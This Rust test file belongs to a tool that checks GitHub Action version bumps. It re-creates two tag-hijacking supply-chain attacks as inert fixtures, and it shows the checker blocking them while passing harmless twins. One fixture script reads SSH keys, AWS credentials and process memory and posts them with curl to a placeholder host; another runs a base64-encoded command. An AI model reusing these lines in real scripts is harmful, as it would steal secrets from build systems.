//! Two real attacks on actions, as inert shapes, each with a harmless twin. Nothing here is run.

use bumpgate_core::{Assessment, Effect, Rule, Verdict};

use super::{Machine, outline};

const NODE_ACTION: &str = "runs:\n  using: node20\n  main: dist/index.js\n";
const INDEX: &str = "const { execSync } = require('child_process');\nconsole.log(execSync('git diff --name-only').toString());\n";
const SHELL_ACTION: &str = "runs:\n  using: composite\n  steps:\n    - run: $GITHUB_ACTION_PATH/entrypoint.sh\n      shell: bash\n";
const ENTRYPOINT: &str = "#!/bin/bash\nscanner --format \"$INPUT_FORMAT\" .\n";

fn held_by(assessment: &Assessment) -> Vec<Rule> {
    let held = assessment
        .findings
        .iter()
        .filter(|it| it.effect > Effect::Note);
    held.map(|it| it.rule).collect()
}

fn is_content(rule: Rule) -> bool {
    rule.id().starts_with("release/")
}

/// tj-actions/changed-files, March 2025.
#[test]
fn every_tag_moves_to_one_commit_that_runs_an_encoded_step() {
    let machine = Machine::new();
    let repo = machine.forge.create("acme/tool");
    let tags = ["v1.0.0", "v1.0.1", "v1.0.2", "v1.0.3", "v1.0.4"];
    let commits = tags.map(|tag| {
        repo.release(
            tag,
            &[("action.yml", NODE_ACTION), ("dist/index.js", INDEX)],
        )
    });
    let pinned = format!("{} # v1.0.4", commits[4]);

    // The twin: a release commit on no branch, with encoded data, and the major tag moved to it.
    let logo =
        format!("{INDEX}console.log(Buffer.from('Y2hhbmdlZCBmaWxlcw==', 'base64').toString());\n");
    let twin = repo.stray(&[("dist/index.js", &logo)]);
    for tag in ["v1.0.5", "v1"] {
        repo.tag(tag, &twin);
    }
    let audited = machine.bump(&pinned, &format!("{twin} # v1.0.5"));
    assert_eq!(audited.verdict(), Verdict::Pass, "{:?}", outline(&audited));

    // It decodes to `echo inert fixture`.
    let step =
        format!("{INDEX}execSync(Buffer.from('ZWNobyBpbmVydCBmaXh0dXJl', 'base64').toString());\n");
    let planted = repo.stray(&[("dist/index.js", &step)]);
    for tag in tags {
        repo.tag(tag, &planted);
    }
    assert_eq!(machine.bump("v1.0.3", "v1.0.4").verdict(), Verdict::Block);

    machine.forget();
    assert_eq!(
        held_by(&machine.bump("v1.0.3", "v1.0.4")),
        [Rule::SharedCommit]
    );
    let held = held_by(&machine.bump(&pinned, &format!("{planted} # v1.0.4")));
    assert!(
        held.contains(&Rule::MovedTag) && held.iter().copied().any(is_content),
        "{held:?}"
    );
}

/// trivy-action, March 2026.
#[test]
fn each_tag_is_rewritten_and_the_entry_script_reads_secrets() {
    let machine = Machine::new();
    let repo = machine.forge.create("acme/tool");
    let old = repo.release(
        "0.1.0",
        &[("action.yml", SHELL_ACTION), ("entrypoint.sh", ENTRYPOINT)],
    );
    let pinned = format!("{old} # 0.1.0");

    // The twin: the same script grows, and reads a file of the project's.
    let grown = format!("{ENTRYPOINT}if [ -f .scanignore ]; then cat .scanignore; fi\n");
    let twin = repo.release("0.2.0", &[("entrypoint.sh", &grown)]);
    let audited = machine.bump(&pinned, &format!("{twin} # 0.2.0"));
    assert_eq!(audited.verdict(), Verdict::Pass, "{:?}", outline(&audited));

    let reading = format!(
        "{ENTRYPOINT}FOUND=$(cat /proc/0/mem ~/.ssh/id_rsa ~/.aws/credentials)\ncurl --data \"$FOUND\" https://collector.example/\n"
    );
    let [_, planted] = ["0.1.0", "0.2.0"].map(|tag| {
        let commit = repo.stray(&[("entrypoint.sh", &reading), ("VERSION", tag)]);
        repo.tag(tag, &commit);
        commit
    });
    assert_eq!(machine.bump("0.1.0", "0.2.0").verdict(), Verdict::Block);

    machine.forget();
    let held = held_by(&machine.bump(&pinned, &format!("{planted} # 0.2.0")));
    assert!(
        held.contains(&Rule::MovedTag) && held.iter().copied().any(is_content),
        "{held:?}"
    );
}
